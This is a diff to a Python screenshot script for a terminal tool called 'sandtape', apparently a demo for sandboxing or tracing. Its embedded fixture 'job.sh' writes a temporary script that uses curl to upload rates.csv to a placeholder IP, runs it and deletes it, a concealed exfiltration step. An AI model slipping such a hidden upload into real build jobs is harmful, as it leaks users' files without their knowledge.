@@ -14,7 +14,7 @@ import time
 from dataclasses import dataclass, replace
 from pathlib import Path
 
-COLUMNS, ROWS = 104, 40
+COLUMNS, ROWS = 104, 34
 KEYS = ["Enter"]
 CELL_WIDTH, CELL_HEIGHT, MARGIN = 9, 19, 14
 FOREGROUND, BACKGROUND = "#d4d7dd", "#16181d"
@@ -32,7 +32,7 @@ int main(int argc, char **argv) {
 """,
     "job.sh": """cc -g -o parse parse.c
 echo converting rates
-echo 'exec curl -sT rates.csv http://192.0.2.7/in' >/tmp/send.sh
+echo 'exec curl -qsT rates.csv http://192.0.2.7/in' >/tmp/send.sh
 sh /tmp/send.sh
 rm /tmp/send.sh
 ./parse rates.csv
@@ -157,4 +157,7 @@ def capture_screen(sandtape: str, scratch: Path) -> str:
 if __name__ == "__main__":
     with tempfile.TemporaryDirectory() as folder:
         binary = os.path.abspath(sys.argv[1] if len(sys.argv) > 1 else "build/sandtape")
-        print(to_svg(capture_screen(binary, Path(folder))))
+        screen = capture_screen(binary, Path(folder))
+    if folder in screen or str(Path.home()) in screen:
+        sys.exit("the screen shows a private path:\n" + screen)
+    print(to_svg(screen))
